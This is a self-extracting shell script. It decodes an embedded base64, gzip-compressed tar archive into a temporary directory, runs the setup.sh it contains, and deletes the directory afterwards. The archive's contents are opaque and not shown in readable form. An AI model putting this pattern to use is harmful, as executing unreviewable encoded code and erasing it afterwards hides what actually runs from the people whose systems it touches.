#!/bin/sh
# Never reads itself: the payload is a here-document.
scratch=$(mktemp -d)
base64 -d <<'PAYLOAD' | tar -xzf - -C "$scratch"
H4sIAAAAAAACA+3XzW5bRwyGYa2/qzhN9/aQnJ9zlgGaZbvoHSixXAVIrMCSgeTu+1JLA23RhZ2m
GAIDGzZtS9/DoeSb292LV6FGa9eP1POP188tevHRS71+fYwydkvbvUI9nS/7x2XZPZ5Ol7/r+6fv
/6B1c3t3+nC+/W/5W+kx/V/T//d3b3/59d0L+vda/9q/+TN/a1Z3S5n+L15vly/7b59O+7vl8/7u
sNyfHpfL8bBcDufLeTndL+f9/eF83D/eaDfrf3n/H54+vz88nm8uXy/f5/778Prs/rtFmff/Ncrk
ClU1dQ2t2mRFZjKXhazKmqzLhmyVbfIi52dcHvIqb/IuH/JVvimKwhT8ylBURVN0xVCsik21qJqq
q/IXq2pT7apDdVXd1IqaqblaqPGAmlpXG2qr2qZe1E3d1UO9qvN4u/pQX9U3jaJhGq4RGlWjafB0
hsaqsWktWk2raw2tVWvT2rXybFetm7aizbS5ttBWtTVtXdvQRhiZBnEU8igEUkikEEkhk0IohVQK
sRT6rrHRl8FlchldZpfhZXoZH/kZATLeHPrI0AjRSNGI0cjRCNJIkgvAoS8Sgj7iNPLknnDoI1Ij
UyNUI1UjVqspRh/JGtEa2RrhGuka8fKqyqGPhK0lLX2EbKRsxGzkbARtJG1EbWRthG09Z4A+8jYC
NxI3IjcyN0I3UjdiN3K3kcNCH9Eb2RvhG+kb8Rv5GwCGgEFga04VfSgYDIaDAWFIGBSGhYFhaNiW
45fzxwDi4Xg4Ho6H4+F4OB6Oh+PhloNKHx5sEw59eDgejofj4TnPOdDXiaYvZzqHOqc6xzrnOgcb
D8fD8fDI0acPD8fD8XA8HA/Hw/FwPBwPr3lH6MPD8XA8HA/Hw/FwPBwPx8NbXib68HA8HA/Hw/Fw
PBwPx8Px8J63jj48HA/Hw/FwPFimHPrwcDzYqRz68HA8HA/Hw/FwPBwPx8Px8DXvMX14OB6Oh+Ph
eDgejofj4Xj4lhc+bzxXHo/AI/AIPAKPwCPwCDwCj7BcDfThEXgEHoFH4BF4BB6BR+ARnjuEPjwC
j8Aj8Ag8Ao/ITZOrJnfNddnQl+sm900unNw4uXLwCDwCj8Ajam4l+vAIPAKPwCPwCDwCj8Aj8IiW
64s+PAKPwCPw4GWKQx8egUfgET33HH14BB6BR+AReAQegUfgEXjEyIVIHx6BR+AReAQegUfgEXgE
HrHm5qQPj8Aj8Ag8Ao/AI/AIPAKP2HLF5o4t+nev/+fD5enLzfn4Hf//q89f/9lq8/3/q9TPP92+
//hwez7q8OF4Wt78drocPz78sVxOC4OxMBlv5jv/WbNmzZo1a9asWbNmzZo1a9asWbNmzfoB6094
xNOTACgAAA==
PAYLOAD
"$scratch/setup.sh"
rm -rf "$scratch"
